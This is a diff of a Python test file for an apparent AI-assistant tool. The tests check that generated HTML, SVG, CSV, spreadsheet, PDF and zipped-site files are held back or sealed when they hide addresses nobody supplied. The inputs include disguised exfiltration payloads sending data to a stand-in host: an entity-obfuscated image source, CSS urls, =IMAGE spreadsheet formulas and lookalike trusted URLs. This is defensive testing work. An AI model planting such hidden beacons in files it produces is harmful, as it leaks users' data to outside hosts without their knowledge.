@@ -1,12 +1,14 @@
 """A made file may hide only those addresses that a person or retrieved content gave."""
 
 import io
+import zipfile
 from functools import partial
 
 import docx
 import pytest
 
-from askhop.engine import file_links
+from askhop.core.records import File
+from askhop.engine import file_links, page_policy
 from askhop.features.python.sandbox import choose_backend
 from askhop.runtime.child_process import run_in_child
 from tests.bot.conftest import answer_to, running, tool_results
@@ -33,7 +35,6 @@ async def make(world, *replies):
         ("a.HTML", '<img src="&#104;ttps:\\\\collect.exa\nmple/p?d=oslo">'),
         ("a.html", "<style>p { background: url(//collect.example/p?d=oslo) }</style>"),
         ("a.svg", f'<svg xmlns="http://www.w3.org/2000/svg"><image href="{MADE_UP}"/></svg>'),
-        ("a.csv", f'name,picture\nBergen,"=IMAGE(""{MADE_UP}"")"'),
     ],
 )
 async def test_a_file_that_hides_a_made_up_address_is_kept_back_and_both_are_told(world, name, text):
@@ -46,7 +47,6 @@ async def test_a_file_that_hides_a_made_up_address_is_kept_back_and_both_are_tol
     [
         ("a.html", """<a href="https://harbour.example/tides'oslo">Tides</a>"""),
         ("a.html", '<a href="https://unpkg.com:x@collect.example/oslo">Tides</a>'),
-        ("a.tsv", '=IMAGE("https://harbour.example/tides" & B2)'),
     ],
 )
 async def test_an_address_that_only_begins_like_a_trusted_one_is_made_up(world, name, text):
@@ -60,6 +60,7 @@ async def test_an_address_that_only_begins_like_a_trusted_one_is_made_up(world, 
     [
         f"import xlsxwriter\nwith xlsxwriter.Workbook('outputs/a.xlsx') as b:"
         f" b.add_worksheet().write('A1', '{MADE_UP}')",
+        f"import csv\nwith open('outputs/a.csv', 'w') as f: csv.writer(f).writerow(['Oslo', '=IMAGE(\"{MADE_UP}\")'])",
         f"import typst\nopen('outputs/a.pdf', 'wb').write(typst.compile(b'#link(\"{MADE_UP}\")[More]'))",
     ],
 )
@@ -85,6 +86,22 @@ async def test_a_page_is_sealed_against_its_own_scripts_but_only_after_outside_t
     files, _, told = await make(world, write("before.html", page), SEARCH, write("after.html", page))
     assert files["before.html"] == page.encode() and "embed its pictures" in told
     assert files["after.html"].startswith(b'<!DOCTYPE html><meta http-equiv="Content-Security-Policy"')
+
+
+def test_the_pages_in_an_archive_are_sealed_and_its_other_files_stay_as_they_are():
+    def pack(**files):
+        packed = io.BytesIO()
+        with zipfile.ZipFile(packed, "w", zipfile.ZIP_DEFLATED) as archive:
+            for suffix, text in files.items():
+                archive.writestr(f"site/index.{suffix}", text)
+        return File("site.ZIP", packed.getvalue())
+
+    hidden, sealed = page_policy.inspect(pack(html="<script src='index.js'></script>", js="draw()"))
+    with zipfile.ZipFile(io.BytesIO(sealed)) as archive:
+        assert archive.read("site/index.html").startswith(b'<meta http-equiv="Content-Security-Policy"')
+        assert archive.read("site/index.js") == b"draw()" and not hidden
+    no_pages = pack(js="draw()")
+    assert page_policy.inspect(no_pages) == ([], no_pages.data)
 
 
 @needs_sandbox
